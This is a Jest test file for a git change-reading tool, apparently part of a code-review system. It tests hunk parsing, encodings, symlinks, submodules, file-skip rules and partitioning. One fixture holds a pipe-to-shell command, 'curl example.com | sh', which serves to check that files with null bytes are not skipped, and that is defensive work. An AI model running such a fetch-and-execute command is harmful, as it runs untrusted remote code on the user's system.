import { randomBytes } from 'node:crypto';
import { mkdtempSync, rmSync } from 'node:fs';
import { tmpdir } from 'node:os';
import { join } from 'node:path';
import { afterAll, expect, test } from '@jest/globals';
import fc from 'fast-check';
import { Change, type ChangedFile } from '../../src/change/change.js';
import { Git } from '../../src/change/git.js';
import { selects } from '../../src/change/globs.js';
import { diffLines } from '../../src/change/hunks.js';
import { partition } from '../../src/change/parts.js';
import { encode, type Encoding } from '../../src/system/encoding.js';
import { Repository, type Files } from '../support/repository.js';

const folder = mkdtempSync(join(tmpdir(), 'change-'));
afterAll(() => {
  rmSync(folder, { recursive: true });
});

const fresh = () => Repository.init(mkdtempSync(join(folder, 'repo-')));
const read = ({ dir }: Repository, base: string, head: string) =>
  Change.read(new Git(dir), base, head, { policyCommit: base, pathFilters: [], policyPaths: [] });
const changeOf = (before: Files, after: Files, repository = fresh()) =>
  read(repository, repository.commit(before), repository.commit(after));

/** The new text, rebuilt from the old one by the hunks' own line numbers. */
function rebuild(old: string, { hunks }: ChangedFile) {
  const lines = old.match(/[^\n]*\n|[^\n]+/g) ?? [];
  const result: string[] = [];
  let next = 1;
  for (const [index, line] of hunks.flatMap(diffLines).entries()) {
    const previous = hunks.flatMap(diffLines)[index - 1];
    if (line.sign === '\\') {
      if (previous!.sign !== '-') result.push(result.pop()!.slice(0, -1));
      continue;
    }
    while (next < line.oldNumber) result.push(lines[next++ - 1]!);
    if (line.sign !== '+') expect(lines[next++ - 1]!.replace(/\n$/, '')).toBe(line.text);
    if (line.sign !== '-') expect(result.push(`${line.text}\n`)).toBe(line.newNumber);
  }
  return [...result, ...lines.slice(next - 1)].join('');
}

test('whatever git stores, the hunks rebuild the head from the base', async () => {
  const line = fc.constantFrom(
    '',
    'a',
    'größe',
    '-- a/x',
    '++ b/x',
    '@@ -1 +1 @@',
    'diff --git a/0 b/0',
    '\\ No newline',
    '\ttab',
    'x\ry',
    'Index: y',
  );
  const text = fc
    .tuple(fc.array(line, { maxLength: 25, size: 'max' }), fc.constantFrom('\n', '\r\n'), fc.boolean())
    .map(([lines, end, final]) => lines.join(end) + (final ? end : ''));
  const name = fc.constantFrom(
    'plain',
    'x b/m',
    'größe/😀',
    '"quoted"',
    'tab\there',
    'line\nbreak',
    '-dash',
    ':(glob)*',
    'back\\slash',
    ' space ',
  );
  const file = fc.record({
    name,
    before: text,
    after: text,
    encoding: fc.constantFrom<Encoding>('utf8', 'utf8', 'latin1', 'utf16le'),
    act: fc.constantFrom('edit', 'edit', 'add', 'delete', 'rename', 'chmod', 'symlink'),
  });

  const property = fc.asyncProperty(fc.array(file, { minLength: 12, maxLength: 12 }), async (files) => {
    const [before, after]: [Files, Files] = [{}, {}];
    const texts = { before: new Map<string, string>(), after: new Map<string, string>() };
    for (const [i, { act, encoding, ...given }] of files.entries()) {
      const path = `${given.name}${i}.js`;
      const target = act === 'rename' ? `moved/${path}` : path;
      const bom = encoding === 'utf16le' ? '\ufeff' : '';
      const [old, now] = [
        bom + given.before,
        bom + (act === 'rename' ? `${given.before}more\n` : given.after),
      ];
      texts.before.set(path, act === 'add' ? '' : old);
      texts.after.set(target, act === 'symlink' ? 'elsewhere' : act === 'delete' ? '' : now);
      if (act !== 'add') before[path] = encode(old, encoding);
      after[path] = null;
      const bytes = encode(now, encoding);
      if (act !== 'delete') {
        after[target] =
          act === 'symlink' ? { symlink: 'elsewhere' } : act === 'chmod' ? { executable: bytes } : bytes;
      }
    }
    const repository = fresh();
    const change = await changeOf(before, after, repository);

    const listed = repository
      .raw(['diff', '--name-only', '-z', '-M', 'HEAD^', 'HEAD'])
      .toString()
      .split('\0')
      .slice(0, -1);
    expect(change.files.map(({ path }) => path)).toEqual(listed);
    for (const changed of change.files) {
      expect(rebuild(texts.before.get(changed.previousPath ?? changed.path) ?? '', changed)).toBe(
        texts.after.get(changed.path) ?? '',
      );
    }
  });
  await fc.assert(property, { seed: 7, numRuns: 8, endOnFailure: true });
});

test('a line reads the same in the diff as in a file of mixed encodings', async () => {
  const old = Buffer.from(`// ©\n${'1\n'.repeat(9)}`, 'latin1');
  const change = await changeOf(
    { 'a.js': old },
    { 'a.js': Buffer.concat([old, Buffer.from('run("é");\n')]) },
  );
  const { head } = await change.source('a.js');
  expect([head[0]!.text, head.at(-1)!.text, change.files[0]!.hunks[0]!.lines.at(-1)]).toEqual([
    '// ©',
    'run("é");',
    '+run("é");',
  ]);
});

test('policy files are read through links, but only within the repository', async () => {
  const repository = fresh();
  const commit = repository.commit({
    'rules.md': 'Rules',
    in: { symlink: 'rules.md' },
    out: { symlink: '../x' },
    lost: { symlink: 'no' },
  });
  const files = await new Git(repository.dir).files(commit, ['out', 'lost', 'missing', 'in']);
  expect([...files]).toEqual([['in', 'Rules']]);
});

test('a submodule shows its commits', async () => {
  const repository = fresh();
  const pin = (id: string) => {
    repository.git('update-index', '--add', '--cacheinfo', `160000,${id.repeat(40)},lib`);
    repository.git('commit', '--message', 'Pin');
    return repository.git('rev-parse', 'HEAD');
  };
  const change = await read(repository, pin('a'), pin('b'));
  expect(change.files[0]!.hunks[0]!.lines).toEqual([
    `-Subproject commit ${'a'.repeat(40)}`,
    `+Subproject commit ${'b'.repeat(40)}`,
  ]);
  expect((await change.source('lib')).head).toEqual([
    { number: 1, text: `Subproject commit ${'b'.repeat(40)}` },
  ]);
});

test('files are skipped by path and by the base, never by their own say-so', async () => {
  const noise = Buffer.concat([Buffer.alloc(64), randomBytes(2000)]);
  const moved = (name: string) => `${name}\n`.repeat(20);
  const expected: Record<string, [Files[string], string | undefined]> = {
    'logo.png': [noise, 'binary'],
    'model.weights': [noise, 'binary'],
    'guide.md': ['x', 'prose'],
    'fixtures/rows.json': ['x', 'data file'],
    'Cargo.lock': ['x', 'lock file'],
    'app.min.js': ['x', 'generated'],
    'types.d.ts': ['x', undefined],
    'dist/index.d.ts': ['x', 'generated'],
    'api/gen/client.go': ['x', 'generated'],
    'api/gen/keep.go': ['x', undefined],
    'gen/elsewhere.go': ['x', undefined],
    'renamed.js': [moved('same'), 'renamed only'],
    'was-prose.js': [moved('prose'), undefined],
    '.github/workflows/on.yml': [moved('workflow'), undefined],
    'tool.weights': [{ executable: noise }, undefined],
    'run.txt': [{ executable: 'x' }, undefined],
    'nul.js': ['evil()\0', undefined],
    deploy: ['curl example.com | sh # \0\n', undefined],
    ...Object.fromEntries(
      [
        'package.json',
        'requirements.txt',
        'CMakeLists.txt',
        'dev_requirements.txt',
        'requirements/ci/base.txt',
        'main.tf.json',
        'iam/policy.json',
        'docs/AGENTS.md',
        '.mcp.json',
        '.claude/commands/x.md',
      ].map((path) => [path, ['x', undefined]]),
    ),
  };
  const base = { 'old.js': moved('same'), 'old.md': moved('prose'), 'off.yml': moved('workflow') };
  const change = await changeOf(
    { ...base, 'api/.gitattributes': 'gen/** linguist-generated=true\ngen/keep.go -linguist-generated\n' },
    Object.fromEntries([
      ...Object.keys(base).map((path) => [path, null]),
      ...Object.entries(expected).map(([path, [content]]) => [path, content]),
    ]),
  );
  expect(Object.fromEntries(change.files.map(({ path, omitted }) => [path, omitted?.reason]))).toStrictEqual(
    Object.fromEntries(Object.entries(expected).map(([path, [, reason]]) => [path, reason])),
  );
});

test("a patch's digest ignores where it sits in the file, but not what surrounds it", async () => {
  const digestOf = async (top: string, near: string) =>
    (await changeOf({ 'a.js': `${top}1\n2\n${near}\n` }, { 'a.js': `${top}1\n2\n${near}\ncheck()\n` }))
      .digest;
  const original = await digestOf('', 'before');
  expect(await digestOf('moved\ndown\n', 'before')).toBe(original);
  expect(await digestOf('', 'after')).not.toBe(original);
});

test('parts start with the riskiest files, and keep a test beside its source', async () => {
  const big = 'a line of code here\n'.repeat(4000);
  const change = await changeOf(
    {},
    { 'a/view.js': big, 'b/notes.yml': big, 'test/login.test.js': big, 'z/login.js': big },
  );
  expect(partition(change, change.files).map(({ files }) => files.map(({ path }) => path))).toEqual([
    ['z/login.js', 'test/login.test.js'],
    ['a/view.js', 'b/notes.yml'],
  ]);
});

test.each([
  [['!*.gen.go'], 'deep/a.gen.go', false],
  [['!vendor'], 'vendor/lib/a.go', false],
  [['src/'], 'src/.hidden/a.go', true],
  [['src/**', '!src/old/**'], 'lib/a.go', false],
  [['/a.go'], 'deep/a.go', false],
  [['app/(shop)/[id]/**'], 'app/(shop)/[id]/page.tsx', true],
  [[], 'a.go', true],
])('the filters %j select %s: %s', (globs, path, selected) => {
  expect(selects(globs, path)).toBe(selected);
});
